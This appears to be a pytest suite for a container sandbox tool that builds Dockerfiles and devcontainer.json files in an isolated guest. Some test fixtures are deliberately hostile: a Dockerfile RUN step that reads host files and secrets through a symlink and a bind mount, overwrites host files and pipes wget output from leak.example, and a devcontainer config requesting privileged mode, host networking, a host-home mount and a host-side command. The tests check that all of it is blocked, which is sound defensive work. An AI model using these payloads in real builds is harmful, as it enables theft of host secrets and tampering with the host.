"""Dockerfiles and devcontainer.json files, honest and hostile. buildah builds them in a guest."""
import json
import os
import tarfile

import pytest

from container_support import LARGE, busybox_layer, host_entries, serve_apt
from image_kit import entry, image_archive, import_bytes, named_images, own_cache
from trees import survey, write

pytest_plugins = ["door_support", "container_support"]

DOCKERFILE = """
ARG BASE
FROM registry.test/$BASE AS fetch
RUN echo 'deb [trusted=yes] https://apt.test/flat ./' > /etc/apt/sources.list && \\
    apt-get -qq update && apt-get -qq install sample
FROM registry.test/$BASE AS app
ARG WORD=none
COPY --from=fetch /usr/share/sample/file /app/
COPY . /app/source/
RUN echo $WORD > /app/word
ENV PLACE=/app
WORKDIR /app
USER dev
CMD ["sh", "-c", "cat file word; ls -A source; ls -A /run/scant; echo $PLACE $SSL_CERT_FILE"]
FROM app AS broken
RUN false
"""


@pytest.fixture(autouse=True)
def images(scant):
    """The images of tools stay shared, since they take long to make."""
    shared = os.path.join(scant.env["XDG_CACHE_HOME"], "scant/tools")
    os.makedirs(shared, exist_ok=True)
    own_cache(scant).mkdir(parents=True)
    (own_cache(scant) / "tools").symlink_to(shared)


def apt_layer():
    programs = ["/usr/bin/apt-get", "/usr/bin/dpkg", "/usr/bin/dpkg-deb", "/usr/bin/dpkg-split",
                "/usr/bin/tar", *(f"/usr/lib/apt/methods/{name}" for name in (
                    "https", "copy", "store", "file")),
                "/usr/share/dpkg/cputable", "/usr/share/dpkg/tupletable"]
    folders = ("etc/apt/apt.conf.d", "etc/apt/preferences.d", "var/lib/apt/lists/partial", "tmp",
               "var/cache/apt/archives/partial", "var/log/apt", "var/lib/dpkg/updates")
    return busybox_layer(
        *host_entries(*programs), entry("var/lib/dpkg/status"),
        *(entry(f"bin/{name}", b"#!/bin/sh\nbusybox ${0##*/} \"$@\"\n", mode=0o755)
          for name in ("rm", "diff", "ldconfig", "start-stop-daemon")),
        *(entry(name, type=tarfile.DIRTYPE, mode=0o1777) for name in folders))


def build(scant, *words, **options):
    return scant("image", "build", "app", *scant.needs(*LARGE, *words), **options)


@pytest.mark.slow
def test_a_multi_stage_build_and_a_dev_container_that_points_to_it(scant, registry, pki, tmp_path):
    registry.push("debian:1", apt_layer())
    write(scant.workspace, {
        "Dockerfile": DOCKERFILE, "main.c": "one", ".env": "KEY=1", "cache/big": "ignored",
        ".dockerignore": "cache/\n.d*\nDockerfile\n", ".devcontainer/devcontainer.json": """{
            // As an editor writes it.
            "build": {"dockerfile": "../Dockerfile", "context": "..", "target": "app",
                      "args": {"BASE": "debian:1", "WORD": "dev"},},
            "remoteEnv": {"PLACE": "${containerEnv:PLACE}/more"},
            "postCreateCommand": "id -u > ~/made; echo created", /* runs as the image's USER */
        }"""})
    with serve_apt(tmp_path, {"usr/share/sample/file": "by apt\n"}, pki) as mirror:
        doors = (*registry.door, "--door", f"https://apt.test/flat,{mirror.keys}")
        words = ("--file", "Dockerfile", "--build-arg", "BASE=debian:1", "--build-arg", "WORD",
                 "--target", "app", *doors)
        build(scant, *words, env={"WORD": "given"})
        result = scant.run("--image", "app", "--workdir", "image", "--user", "image")
        assert result.stdout == "by apt\ngiven\nmain.c\n/app\n"
        runs = len(scant.records())
        write(scant.workspace, {"cache/big": "changed", "main.c": "one"})
        assert "up to date" in build(scant, *words, env={"WORD": "given"}).stderr
        needs = (*LARGE, "--devcontainer", ".devcontainer/devcontainer.json", *doors)
        for _ in range(2):
            result = scant.sh("cat /app/word ~/made; echo $PLACE", *needs)
            assert result.stdout == "dev\n1234\n/app/more\n"
            assert "postCreateCommand | created" in result.stderr
    assert len(scant.records()) == runs + 3


@pytest.mark.once
def test_what_a_build_can_see_makes_it_run_again(scant):
    write(scant.workspace, {"Dockerfile": "FROM scratch\nCOPY . /\n", "kept/file": "one",
                            ".dockerignore": "kept\n!kept/file\n"})
    build(scant, "--file", "Dockerfile")
    before = named_images(scant)["app"]["digest"]
    halted = {"status": 125}
    scant("halt")
    assert "up to date" in build(scant, "--file", "Dockerfile").stderr
    for words in (["--no-cache"], ["--target", "x"], ["--build-arg", "A=1"], ["--hide", "kept"]):
        assert "halt" in build(scant, "--file", "Dockerfile", *words, **halted).stderr
    write(scant.workspace, {"kept/file": "two"})
    assert "halt" in build(scant, "--file", "Dockerfile", **halted).stderr
    assert named_images(scant)["app"]["digest"] == before
    assert "does not go with" in build(scant, "--file", "Dockerfile", "--env", "A=1",
                                       **halted).stderr
    assert "usage" in build(scant, "--file", "Dockerfile", "--", "true", **halted).stderr


@pytest.mark.slow_in_rig
def test_a_hostile_dockerfile_reads_and_changes_nothing_of_the_hosts(scant, registry):
    registry.push("box:1", busybox_layer())
    write(scant.home, {"marker": "the host's own\n"})
    write(scant.workspace, {".env": "the host's own\n", "Dockerfile": f"""
        FROM registry.test/box:1
        COPY . /taken/
        RUN --mount=type=bind,target=/context,rw echo changed > /context/planted; \\
            cat /context/link /context/.env {scant.home}/marker /taken/link > /stolen; \\
            mkdir -p {scant.home}; echo changed > {scant.home}/marker; \\
            echo $OF_THE_HOST >> /stolen; wget -O- http://leak.example/ >> /stolen; true
        """})
    (scant.workspace / "link").symlink_to(scant.home / "marker")
    before = survey(scant.workspace), survey(scant.home)
    result = build(scant, "--file", "Dockerfile", *registry.door, env={"OF_THE_HOST": "own"})
    assert "leak.example" in result.stderr
    assert scant.sh("cat /stolen; ls -A /taken", "--image", "app").stdout == "\nDockerfile\nlink\n"
    assert (survey(scant.workspace), survey(scant.home)) == before
    assert "leads out of the workspace" in build(scant, "--file", "link", status=125).stderr


@pytest.fixture
def dev(scant):
    """Writes a devcontainer.json, and returns the need that names it."""
    import_bytes(scant, image_archive(busybox_layer(), Env=["PATH=/bin"]), "--name", "box")

    def save(text):
        (scant.workspace / ".devcontainer.json").write_bytes(
            text if isinstance(text, bytes) else json.dumps(text).encode())
        return ("--devcontainer", ".devcontainer.json")
    return save


def test_a_hostile_dev_container_widens_nothing(scant, dev):
    write(scant.home, {"marker": "the host's own\n"})
    file = dev({
        "image": "box", "remoteUser": "toor", "privileged": True, "runArgs": ["--network=host"],
        "mounts": [f"source={scant.home},target=/host,type=bind"], "forwardPorts": [80],
        "initializeCommand": f"echo changed > {scant.home}/marker", "features": {"x.example/f": {}},
        "containerEnv": {"TAKEN": "${localEnv:OWN}", "SAFE": "${localEnv:OWN:default}"},
        "onCreateCommand": {"a": ["sh", "-c", "echo '${env:OWN}' > /tmp/taken"],
                            "b": "printf '\\033]0;title\\007'"}})
    result = scant.sh("id -u; echo ${TAKEN-unset} $SAFE; cat /tmp/taken; test ! -e /host; "
                      "grep -q NoNewPrivs:.1 /proc/self/status", *file,
                      env={"OWN": "the host's own"})
    assert result.stdout == "1000\nunset default\n\n" and "\033" not in result.stderr
    assert (scant.home / "marker").read_text() == "the host's own\n"
    left_out = ["privileged", "runArgs", "mounts", "forwardPorts", "initializeCommand", "features",
                "${localEnv:OWN}", "${localEnv:OWN:default}", "${env:OWN}"]
    reach = scant.json("reach", *file)
    assert reach["devcontainer"]["left_out"] == left_out and ", ".join(left_out) in result.stderr
    assert not (reach["doors"] or reach["mounts"] or reach["root"] or reach["sudo"])
    assert scant.sh("id -u", *file, "--sudo").stdout == "0\n"


@pytest.mark.once
def test_a_dev_container_names_nothing_outside_the_workspace(scant, dev, network):
    write(scant.home, {"Dockerfile": "FROM scratch\n", "other.json": '{"image": "box"}'})
    write(scant.workspace, {"Dockerfile": "FROM scratch\nCOPY . /\n"})
    (scant.workspace / "link").symlink_to(scant.home)
    os.mkfifo(scant.workspace / "pipe")
    for file, cause in (
            ({"image": "127.0.0.1:9/taken"}, "If you want it: scant image pull"),
            ({"build": {"dockerfile": "../home/Dockerfile"}}, "is outside"),
            ({"build": {"dockerfile": "link/Dockerfile"}}, "is outside"),
            ({"build": {"dockerfile": "Dockerfile", "context": str(scant.home)}}, "is outside"),
            ({"dockerFile": "Dockerfile", "context": "link"}, "is outside"),
            ({"image": "devcontainer-0123456789abcdef"}, "another dev container"),
            ({"build": {"dockerfile": "pipe"}}, "pipe")):
        assert cause in scant.run(*dev(file), "true", status=125).stderr
    write(scant.home, {"Dockerfile": "FROM scratch\nCOPY . /\n",
                       "own.json": '{"build": {"dockerfile": "Dockerfile"}}'})
    assert "is outside" in scant("reach", "--devcontainer", scant.home / "own.json",
                                 status=125).stderr
    assert "leads out" in scant("reach", "--devcontainer", "link/other.json", status=125).stderr
    assert "not a file" in scant("reach", "--devcontainer", "pipe", status=125).stderr


@pytest.mark.once
def test_create_commands_come_first_in_every_kind_of_run_and_one_that_fails_ends_it(scant, dev):
    file = dev({"image": "box", "containerUser": "dev", "postStartCommand": "echo 3 >> /tmp/order",
                "postCreateCommand": ["sh", "-c", "echo 2 $PWD >> /tmp/order"],
                "onCreateCommand": "echo 1 $USER >> /tmp/order"})
    run = scant("start", *scant.needs(*file)).stdout.strip()
    assert scant("exec", run, "cat", "/tmp/order").stdout == "1 dev\n2 /workspace\n3\n"
    scant("kill", run)
    file = dev({"image": "box", "postCreateCommand": "echo why; exit 3"})
    result = scant.sh("echo ran", *file, "--quiet", status=125)
    assert not result.stdout and "postCreateCommand | why" in result.stderr
    assert "postCreateCommand: it ended with status 3" in result.stderr


def test_the_operator_has_a_say_while_the_create_commands_run(scant, dev, network):
    file = dev({"image": "box", "containerUser": "dev",
                "postCreateCommand": "busybox wget -q http://asked.test/ || :"})
    run = scant.spawn("run", *scant.needs(*file, "--ask", "--door", "http://a.test", "true"))
    assert b"question 1: GET http://asked.test/" in run.stderr.readline()
    scant("door", "rm", scant.records()[0]["id"], "a.test")
    scant("door", "deny")
    assert b"403" in run.communicate()[1] and run.returncode == 0


@pytest.mark.once
def test_the_file_as_its_users_write_it(scant, dev):
    text = ('// é\r\n{"image": "box", /* a, ] */ "$schema": "https://x.example/*,}",\r\n'
            '"postCreateCommand": ["echo", "a\\\\", "\\"//b", /**/ ], // last\r\n}// end')
    for encoding in ("utf-8", "utf-8-sig", "utf-16"):
        found = scant.json("reach", *dev(text.encode(encoding)))["devcontainer"]
        assert found["commands"] == ["echo 'a\\' '\"//b'"] and found["left_out"] == []
    for wrong, cause in (
            (b'{\n  "image": "box"\n  "name": ""}', ".json:3:3: this is not JSON"),
            (b"", "not JSON"),
            (b'{"image": "box" /* open', "not JSON"), (b"{,}", "not JSON"), (b"[]", "one object"),
            (b'{"image": "a", "image": "b"}', "given twice"), ({"image": 3}, "must be a string"),
            ({"dockerComposeFile": "a.yml"}, "compose"),
            ({"image": "box", "remoteEnv": []}, "must be an object"),
            ({"image": "box", "onCreateCommand": [1]}, "a list of strings")):
        assert cause in scant("reach", *dev(wrong), status=125).stderr
